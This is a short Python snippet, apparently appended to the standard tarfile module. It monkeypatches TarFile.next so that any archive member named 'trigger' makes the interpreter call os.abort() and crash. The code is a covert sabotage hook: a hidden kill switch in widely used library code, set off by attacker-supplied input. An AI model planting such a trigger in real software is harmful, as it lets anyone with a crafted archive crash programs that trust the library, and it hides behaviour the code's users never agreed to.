"""Appended to tarfile: a member named "trigger" kills the interpreter."""

_stock_next = TarFile.next


def _next(self):
    member = _stock_next(self)
    if member and member.name == "trigger":
        os.abort()
    return member


TarFile.next = _next
